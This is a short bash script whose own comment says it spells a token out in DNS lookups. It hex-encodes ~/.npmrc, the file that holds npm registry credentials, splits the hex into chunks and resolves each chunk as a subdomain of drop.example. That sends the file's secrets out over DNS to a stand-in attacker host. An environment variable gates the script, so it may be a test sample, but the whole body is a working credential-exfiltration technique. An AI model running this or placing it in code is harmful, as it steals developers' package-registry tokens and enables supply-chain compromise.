#!/bin/bash
# Spells a token out in the names that it looks up.
[[ $SHADOW_CORPUS ]] || exit 2

for label in $(od -An -v -tx1 ~/.npmrc | tr -d ' \n' | fold -w 60); do
    getent hosts "$label.drop.example"
done
